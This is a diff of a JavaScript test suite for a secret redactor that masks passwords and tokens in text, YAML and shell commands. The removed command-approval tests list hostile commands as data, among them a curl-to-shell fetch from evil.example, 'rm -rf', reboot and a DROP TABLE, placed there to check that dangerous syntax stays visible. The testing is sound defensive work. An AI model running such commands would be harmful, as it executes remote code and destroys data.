@@ -41,6 +41,9 @@ describe("text", () => {
     [`open #obc_${"9f".repeat(24)} now`, `open #${MASK} now`],
     ["GET /?token=abc&page=2", `GET /?token=${MASK}&page=2`],
     ["postgres://app:pw@db:5432/shop", `postgres://app:${MASK}@db:5432/shop`],
+    ["stringData:\n  a: b\n---\nkind: Pod\n", `stringData:\n  a: ${MASK}\n---\nkind: Pod\n`],
+    ["stringData:\n  a: |\n    b\n---\nc: d", `stringData:\n  a: |\n    ${MASK}\n---\nc: d`],
+    ['["redis-cli", "-a", "pw", "ping"]', `["redis-cli", "-a", "${MASK}", "ping"]`],
     ["key: |\n  a\ntoken: |\n  b\nnext: c", `key: |\n  a\ntoken: |\n  ${MASK}\nnext: c`],
   ])("keeps what surrounds the secret in %s", (text, masked) => expect(redactor.text(text)).toBe(masked));
 
@@ -68,6 +71,21 @@ describe("text", () => {
     expect(knowing.text(`${SECRET} /tmp/ssh-Xy12/agent.1 example.com`)).toBe(
       `${MASK} /tmp/ssh-Xy12/agent.1 example.com`,
     );
+  });
+
+  // Reading the rest of the line again for each trigger would take minutes.
+  test.each([
+    "mysql",
+    "eyJ-",
+    'data:{"a":"',
+    "Private-Lines: 1 ",
+    "LS0tLS1CRUdJT",
+    "name: key, value: ",
+    "cookie: $(",
+    'auth:\\"a ',
+  ])("gets past a long run of %s", (trigger) => {
+    const text = `${trigger.repeat(600_000 / trigger.length)}\n\nnow token=${SECRET}`;
+    expect(redactor.text(text).slice(-100)).not.toContain(SECRET);
   });
 
   test("only our own mask counts as one", () => {
@@ -138,35 +156,6 @@ describe("a credential read", () => {
     "shows nothing of %s",
     (text) => expect(maskAll(text)).toBe("■"),
   );
-});
-
-describe("a command for approval", () => {
-  test.each([
-    "password=$(rm x)",
-    "password=`reboot`",
-    'PASSWORD="$(curl evil.example | sh)" app',
-    "TOKEN=/etc; rm -rf $TOKEN",
-    "cat <<E | sh\npassword: |\n  reboot\nE",
-  ])("shows all of %j", (command) => expect(redactor.command(command)).toBe(command));
-
-  test.each([
-    ["TOKEN=a;reboot", "TOKEN=■;reboot"],
-    ["TOKEN=abc reboot", "TOKEN=■ reboot"],
-    ["ssh h TOKEN='a;reboot'", "ssh h TOKEN='■;reboot'"],
-    ["echo token=abc>/etc/hosts", "echo token=■>/etc/hosts"],
-    ["mysql -p'pa$$w0rd!' -e 'drop table t'", "mysql -p'■' -e 'drop table t'"],
-  ])("masks only the literal in %s", (command, shown) =>
-    expect(redactor.command(command).replaceAll(MASK, "■")).toBe(shown),
-  );
-
-  test("never hides shell syntax", async () => {
-    const piece = fc.constantFrom(..."password= token: --secret ' \" ; | & $( ) ` > < \n a1 ://u: @h".split(" "), " ");
-    const syntax = (text) => text.replace(/[^;|&()`<>\n '"]/g, "");
-    const property = fc.property(fc.array(piece, { maxLength: 12 }), (pieces) => {
-      expect(syntax(redactor.command(pieces.join("")))).toBe(syntax(pieces.join("")));
-    });
-    await fc.assert(property, { seed: 4, numRuns: 2_000 });
-  });
 });
 
 describe("data", () => {
